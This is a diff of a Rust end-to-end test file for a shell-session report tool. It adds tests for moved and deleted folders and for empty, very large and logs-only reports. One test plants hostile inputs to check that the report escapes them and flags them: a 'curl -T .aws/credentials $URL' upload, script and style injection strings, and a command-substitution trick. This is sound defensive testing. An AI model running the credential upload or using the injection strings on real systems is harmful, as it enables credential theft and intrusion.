@@ -14,6 +14,8 @@ use crate::harness::{Fixture, RunExt, env_path, stdout, test_program, wait_until
 tests! {
     every_query_of_the_dashboards_parses_and_finds_data ["E2E_ROTEL", "E2E_VICTORIA", "E2E_GRAMMARS", "E2E_NODE"],
     the_report_works_by_keyboard_and_the_sandboxs_text_stays_text ["E2E_BROWSER_DRIVER", "E2E_NODE", "chromium"],
+    the_report_leads_with_a_folder_that_was_moved_and_deleted ["E2E_BROWSER_DRIVER", "E2E_NODE", "chromium", "git"],
+    empty_large_and_logs_only_reports_say_what_they_know ["E2E_BROWSER_DRIVER", "E2E_NODE", "chromium"],
 }
 
 fn every_query_of_the_dashboards_parses_and_finds_data(fixture: &Fixture) {
@@ -103,6 +105,7 @@ pub fn open_report(fixture: &Fixture, word: Option<&str>) -> Value {
         test_program("report.mjs"),
         env_path("E2E_BROWSER_DRIVER"),
     ]);
+    browse.envs(std::env::var("E2E_SCREENSHOTS").map(|folder| ("E2E_SCREENSHOTS", folder)));
     stdout(
         &browse
             .arg(fixture.path("report.html"))
@@ -117,7 +120,8 @@ fn the_report_works_by_keyboard_and_the_sandboxs_text_stays_text(fixture: &Fixtu
     let steps = json!([
         "echo > '<img src=x>' # </script><script>alert(1)</script>",
         "curl -s -T .aws/credentials $URL",
-        "ls / | sort > needle"
+        {"command": "false"},
+        "ls / | sort > $(echo need)le"
     ]);
     crate::findings::planted::record(fixture, &["--name", "<style>*{display:none}"], &steps);
     let mut seen = open_report(fixture, Some("needle"));
@@ -128,9 +132,53 @@ fn the_report_works_by_keyboard_and_the_sandboxs_text_stays_text(fixture: &Fixtu
             .all(|part| opened.contains(part)),
         "{opened}"
     );
+    seen["changes"].take();
     let expected = json!({
-        "complaints": [], "requests": 1, "milliseconds": seen["milliseconds"], "answers": ["2 files", "1 address", "2 findings"],
-        "foreign": 0, "rows": [4, 1, 4], "opened": null, "hasTwoThemes": true, "overflows": false,
+        "complaints": [], "requests": 2, "milliseconds": seen["milliseconds"], "answers": ["2 findings", "2 files", "1 address"],
+        "isGreen": false, "changes": null, "foreign": 0, "rows": [5, 1, 5], "match": ["needle"], "opened": null, "hasTwoThemes": true,
+        "previous": "#3", "failed": 1, "hasAddress": true, "reopens": true, "keepsTheme": true, "overflows": false,
     });
     assert_eq!(seen, expected);
+}
+
+fn the_report_leads_with_a_folder_that_was_moved_and_deleted(fixture: &Fixture) {
+    crate::findings::blunders::record(fixture, &[], &["mv drafts old", "rm -r old"]);
+    let seen = open_report(fixture, None);
+    assert_eq!(seen["answers"], json!(["1 finding", "1 file", "Nowhere"]));
+    assert_eq!(
+        seen["changes"],
+        json!(["deleted drafts/plan.md #1 mv drafts old #2 rm -r old"])
+    );
+    assert_eq!([&seen["isGreen"], &seen["overflows"]], [false; 2]);
+}
+
+fn empty_large_and_logs_only_reports_say_what_they_know(_: &Fixture) {
+    let large = "for d in $(seq 300); do : > long-name-of-a-file-$d; done; mkdir many; cd many; seq 12000 | xargs touch";
+    for (options, script, answers, is_green) in [
+        (
+            &[][..],
+            "true",
+            ["Nothing was found", "Nothing", "Nowhere"],
+            true,
+        ),
+        (
+            &[],
+            large,
+            ["Nothing was found", "12,300 files", "Nowhere"],
+            true,
+        ),
+        (
+            &["--probes", "off"],
+            "true",
+            ["Not known", "Not observed", "Not observed"],
+            false,
+        ),
+    ] {
+        let fixture = Fixture::new();
+        fixture.run_script(options, script).assert_success();
+        let seen = open_report(&fixture, None);
+        assert_eq!(seen["answers"], json!(answers));
+        assert_eq!([&seen["isGreen"], &seen["overflows"]], [is_green, false]);
+        assert_eq!(seen["complaints"], json!([]));
+    }
 }
